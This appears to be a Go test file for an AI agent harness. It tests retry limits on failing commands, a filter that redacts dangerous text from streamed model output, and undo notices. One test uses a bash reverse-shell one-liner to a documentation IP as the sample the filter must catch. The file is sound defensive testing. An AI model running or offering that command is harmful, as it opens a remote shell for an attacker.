package agent

import (
	"encoding/json"
	"slices"
	"strings"
	"testing"

	"belay/internal/event"
	"belay/internal/guard"
	"belay/internal/model"
	"belay/internal/undo"
)

func call(args string) model.Call {
	return model.Call{Name: "run_command", Args: json.RawMessage(args)}
}

func TestAFailureIsRetriedOnceUntilSomethingChanges(t *testing.T) {
	var w watch
	test, look, failed := call(`{"command":"make"}`), call(`{"command":"ls"}`), event.Outcome{Fate: event.Ran, ExitCode: 1}
	try := func(c model.Call, o event.Outcome) (blocked string) {
		_, blocked, err := w.before(c)
		if err != nil || w.after(c, o) != nil {
			t.Fatal("the task was ended")
		}
		return blocked
	}
	for range maxTries {
		if try(test, failed) != "" || try(look, event.Outcome{Fate: event.Ran}) != "" {
			t.Fatal("blocked too early")
		}
	}
	if try(call(`{ "command": "make" }`), failed) == "" {
		t.Error("a third try ran")
	}
	try(call(`{"command":"touch a"}`), event.Outcome{Fate: event.Ran, Changes: true})
	if try(test, failed) != "" {
		t.Error("blocked after a change")
	}
}

func TestTheSieve(t *testing.T) {
	const flagged = "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1"
	if _, is := guard.Scrub(flagged); !is {
		t.Fatal("the sample is not flagged")
	}
	stream := func(text string) (out string) {
		s := &sieve{pass: func(piece string) { out += piece }}
		for _, r := range text {
			s.add(string(r))
		}
		s.release()
		return out
	}
	const harmless = "Run `ls /tmp` first.\n```sh\nmake\n```\nThat is all"
	if got := stream(harmless); got != harmless {
		t.Errorf("%q", got)
	}
	for _, text := range []string{"Try " + flagged + "\nbye", "Here:\n```\n" + flagged + "\n```\nbye"} {
		if got := stream(text); strings.Contains(got, "/dev/tcp") || !strings.HasSuffix(got, "bye") {
			t.Errorf("%q", got)
		}
	}
}

func TestTheModelHearsOfEachUndoOnce(t *testing.T) {
	h := &History{Messages: []model.Message{{Text: Describe(event.Outcome{Fate: event.Ran, Changed: "1 file deleted", LedgerID: "a1"})}}}
	ledger := []undo.Record{{ID: "a1", Command: "rm x"}, {ID: "b2", Command: "another conversation's", Undone: true}}
	var heard []string
	for _, undone := range []bool{false, true, true, false, false} {
		ledger[0].Undone = undone
		notes := strings.Join(h.UndoNotes(ledger), "\n")
		h.Messages = append(h.Messages, model.Message{Text: notes})
		verb, _, _ := strings.Cut(strings.TrimPrefix(notes, "The user "), " ")
		heard = append(heard, verb)
	}
	if !slices.Equal(heard, []string{"", "undid", "", "redid", ""}) {
		t.Errorf("%q", heard)
	}
}
